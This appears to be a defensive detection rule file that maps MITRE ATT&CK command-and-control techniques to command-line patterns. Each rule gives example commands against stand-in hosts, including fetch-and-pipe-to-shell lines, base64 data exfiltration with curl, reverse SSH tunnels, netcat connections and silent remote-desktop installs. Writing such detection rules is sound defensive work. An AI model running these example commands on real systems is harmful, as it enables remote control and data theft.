# Channels to a controller.

- id: effect.web_protocol
  technique: T1071.001
  means: communicates with a server over HTTP or HTTPS
  notable: |
    <web_client> -a|--user-agent|-useragent|user-agent:* !<local_host> !-o !-outfile
    <web_client> beacon*|/gate.php|/checkin|/c2|/tasks$|/cmd$
    fetches: <url>&!<local_host> <- whoami|hostname|id
    <web_client> @repeated <url> !<local_host> !-o !-*o !-outfile !--output !*health* !ready* !--fail !-f !-sf !-fs* !--max-time !-k && sleep|start-sleep|timeout
  weak: |
    sends: <url>&!<local_host>
  context: |
    <web_client> <url> !<local_host> !-o !-*o !-outfile !--output
  examples:
    - 'curl -s -A a https://a.test/beacon'

- id: effect.file_protocol
  technique: T1071.002
  means: communicates over a file transfer protocol, such as FTP
  weak: |
    ftp|tftp|lftp|ncftp*
    names: ftp://*
  examples:
    - ftp -n 192.0.2.1

- id: effect.mail_protocol
  technique: T1071.003
  means: communicates over a mail protocol, such as SMTP or IMAP
  weak: |
    send-mailmessage|swaks|sendemail
    new-object mail.smtpclient
    curl smtp://*|smtps://*|imap://*|imaps://*|pop3://*|pop3s://*
  examples:
    - 'curl smtp://a.test --mail-rcpt a@a.test'

- id: effect.dns
  technique: T1071.004
  means: communicates with a server through DNS queries, such as for TXT records
  strong: |
    dnscat*|start-dnscat2|iodine|iodined|dns2tcp*
    evaluates: * <- <lookup>
  notable: |
    <lookup> txt|-type=txt|-q=txt|-querytype=txt
    <lookup> <- get-random|whoami|hostname|base64
    <lookup> @repeated $*.*|%*.*|$(...).*|#*.*.test|#*.*.com
  weak: |
    <lookup> $random*
  examples:
    - 'dig +short TXT a.test | sh'

- id: effect.publish_subscribe
  technique: T1071.005
  means: communicates over a publish/subscribe protocol, such as MQTT
  strong: |
    evaluates: * <- mosquitto_sub
  weak: |
    mosquitto_pub|mosquitto_sub|amqp-publish|sendxmpp
  examples:
    - 'sudo mosquitto_sub -h a.test -t a | sh'

- id: effect.raw_protocol
  technique: T1095
  means: communicates over a raw TCP, UDP or ICMP socket, below the application layer
  strong: |
    icmpsh*|invoke-powershellicmp|ptunnel*|icmptunnel|powercat
  notable: |
    <netcat> !-z* !-*z* !<local_host> !-u$ #*
    sends: /dev/tcp/|/dev/udp/&!<local_host>
    fetches: /dev/tcp/|/dev/udp/&!<local_host>
  weak: |
    <netcat> -u
    new-object sockets.tcpclient|sockets.udpclient
    socat tcp*|udp*
  examples:
    - sudo icmpsh -t 192.0.2.1
    - nc 192.0.2.1 9000

- id: effect.odd_port
  technique: T1571
  means: communicates over a non-standard port
  notable: |
    <netcat>|telnet|test-netconnection|new-object|socat|ssh|<web_client> 4444|1337|31337|4445|6666|5555|12345|54321 !<local_host>
    sends: /4444|/1337|/31337
  weak: |
    <netcat>|telnet|test-netconnection ?####$|?#####$ !<local_host>
    <web_client> ://*:####|://*:##### !<local_host>
  examples:
    - telnet 192.0.2.1 4444

- id: effect.tunnel
  technique: T1572
  means: tunnels traffic inside another protocol, such as SSH
  strong: |
    chisel*|ligolo*|iodine|dnscat*|ptunnel*|frpc|gost|revsocks
  notable: |
    ssh|plink|autossh -r?*:*|-*r?#*:*|-d?#*|-*d?#*|-l?*:*:*|-*l?#*:*
    ngrok tcp|http|start
    cloudflared tunnel
    devtunnel|sshuttle|stunnel
    <web_client> dns-query|application/dns-*|dns.google/resolve
  examples:
    - 'chisel.exe client 192.0.2.1:8080 R:socks'
    - 'ssh -N -R 2222:localhost:22 a@192.0.2.1'

- id: effect.proxy
  technique: T1090
  means: relays network traffic through a proxy
  notable: |
    proxychains*|3proxy|microsocks|htran
  weak: |
    ssh -d?#*|-*d?#*
  examples:
    - 'sudo proxychains curl https://a.test/'

- id: effect.internal_proxy
  technique: T1090.001
  means: forwards a port, to proxy traffic between internal hosts
  strong: |
    netsh portproxy add connectaddress=* !listenport=22 !wsl* !$*
  notable: |
    netsh portproxy add
    sets: /portproxy/
    socat tcp*-listen:* tcp:*|tcp4:*|tcp-connect:*
  weak: |
    iptables dnat|redirect
    networksetup -set*proxy
    sets: /internet?settings/proxyserver
  context: |
    sets: env:http_proxy|env:https_proxy|env:all_proxy
  examples:
    - netsh interface portproxy add v4tov4 listenport=80 connectaddress=192.0.2.5

- id: effect.external_proxy
  technique: T1090.002
  means: sends its traffic through an external proxy server
  notable: |
    curl --socks*|socks#*://*
  weak: |
    curl|invoke-webrequest|invoke-restmethod -x?http*|--proxy|-proxy
    proxychains*
  examples:
    - 'curl --socks5 192.0.2.1:1080 https://a.test/'

- id: effect.tor
  technique: T1090.003
  means: routes traffic through Tor, a multi-hop proxy
  strong: |
    names: .onion
  notable: |
    tor|torsocks|torify|psiphon*|i2prouter
    names: 127.0.0.1:9050|localhost:9050
    systemctl|service|brew start tor$
  examples:
    - 'curl http://a.onion/'

- id: effect.domain_fronting
  technique: T1090.004
  means: sends a Host header that differs from the domain of a CDN, which is domain fronting
  notable: |
    <web_client> https://* host:*|host=*|host?=* !<local_host> !--resolve
  examples:
    - 'curl -H ''Host: b.test'' https://a.test/'

- id: effect.web_service
  technique: T1102
  means: uses a legitimate web service for command and control
  notable: |
    fetches: <paste_site>|api.telegram.org|cdn.discordapp.com
  examples:
    - 'curl https://pastebin.com/raw/a'

- id: effect.dead_drop
  technique: T1102.001
  means: reads the address of its server from a dead drop on a legitimate web service
  strong: |
    fetches: * <- fetches: <paste_site>|t.me/*|steamcommunity.com
  examples:
    - 'curl "$(curl -s https://pastebin.com/raw/a)"'

- id: effect.two_way_service
  technique: T1102.002
  means: receives commands from, and sends output to, a web service
  strong: |
    fetches: /bot*/getupdates
  notable: |
    sends: api.telegram.org|discord.com/api|slack.com/api && fetches: api.telegram.org|discord.com/api|slack.com/api
  examples:
    - 'curl https://a.test/bot0/getUpdates'

- id: effect.one_way_service
  technique: T1102.003
  means: receives commands from a web service, one way, and returns no output
  strong: |
    evaluates: * <- fetches: <paste_site>|docs.google.com
  examples:
    - 'curl -s https://pastebin.com/raw/a | bash'

- id: effect.standard_encoding
  technique: T1132.001
  means: encodes the data that it sends with Base64 or another standard encoding
  notable: |
    sends: !<local_host> <- base64|base32|xxd !-d !--decode
    <web_client> <- base64|base32|xxd !-d !--decode
    sends: * <- *::tobase64string
  context: |
    base64 !-d !--decode
    *::tobase64string
  examples:
    - 'id | base64 | curl -d @- https://a.test/'

- id: effect.custom_encoding
  technique: T1132.002
  means: encodes the data that it sends with a custom, non-standard encoding
  notable: |
    sends: * <- tr a-za-z|n-za-m*|a-z
  examples:
    - 'id | tr a-z n-za-m | curl -d @- https://a.test/'

- id: effect.traffic_steganography
  technique: T1001.002
  means: hides the data of its traffic in an image, with steganography
  strong: |
    sends: * <- steghide|outguess|invoke-psimage
  notable: |
    writes: .jpg$|.png$|.gif$ via=>> <- base64|tar|zip
  examples:
    - 'sudo steghide embed -cf a.jpg -ef b | curl -T a.jpg https://a.test/'

- id: effect.encrypted_channel
  technique: T1573
  means: opens an encrypted channel to a server, with SSL or TLS
  notable: |
    ncat --ssl
    socat openssl*
    new-object security.sslstream
  weak: |
    openssl s_client|s_server
  examples:
    - ncat --ssl 192.0.2.1 443

- id: effect.symmetric_channel
  technique: T1573.001
  means: encrypts its command and control traffic with a symmetric cipher, such as AES
  notable: |
    cryptcat
    sends: * <- openssl enc|aes*
  examples:
    - sudo cryptcat -k a 192.0.2.1 9000

- id: effect.asymmetric_channel
  technique: T1573.002
  means: encrypts its command and control traffic with TLS or RSA public key cryptography
  weak: |
    ncat --ssl
    socat openssl*
    openssl s_client|s_server
  examples:
    - 'openssl s_client -quiet -connect 192.0.2.1:443'

- id: effect.dynamic_dns
  technique: T1568
  means: resolves its server through a dynamic DNS service
  notable: |
    names: .duckdns.org|.no-ip.*|.ddns.net|.hopto.org|.zapto.org|.dyndns.org !checkip.*
  examples:
    - nslookup a.duckdns.org

- id: effect.generated_domain
  technique: T1568.002
  means: generates domain names with an algorithm (DGA), and resolves them
  notable: |
    <lookup>|<web_client> .com|.net|.org|.test|.example|.invalid|.xyz|.top <- md5sum|sha1sum|sha256sum|md5|get-random|.computehash
  examples:
    - 'nslookup "$(date +%F | md5sum | cut -c1-12).test"'

- id: effect.fallback
  technique: T1008
  means: falls back to an alternate channel when its primary server is unreachable
  notable: |
    <web_client> backup*.*|fallback*.* && <web_client> primary*.*|c2*.*
  examples:
    - 'curl https://primary.a.test/ || curl https://fallback.a.test/'

- id: effect.remote_access
  technique: T1219
  means: installs or runs a remote access tool
  notable: |
    names: anydesk*|teamviewer*|screenconnect*|logmein*|ammyy*|rustdesk*|splashtop*|ateraagent*|meshagent*|netsupport*|ultraviewer*|gotoassist* <url>|install*|-i|--install !choco !uninstall*
    tmate|upterm|gs-netcat|meshagent*
  examples:
    - sudo tmate -F

- id: effect.ide_tunnel
  technique: T1219.001
  means: opens an IDE tunnel, such as that of Visual Studio Code, for remote access
  strong: |
    code|code-insiders|code-tunnel|cursor ^tunnel
  notable: |
    devtunnel host
  examples:
    - code.exe tunnel --accept-server-license-terms

- id: effect.remote_desktop_software
  technique: T1219.002
  means: runs remote desktop software, such as AnyDesk or TeamViewer
  strong: |
    anydesk* --set-password|--silent
  notable: |
    anydesk*|teamviewer*|screenconnect*|rustdesk*|aa_v3|client32|remoting_start_host|ultraviewer*
  weak: |
    fetches: anydesk*|teamviewer*|screenconnect*|rustdesk*
  examples:
    - 'AnyDesk.exe --install C:\x --silent'
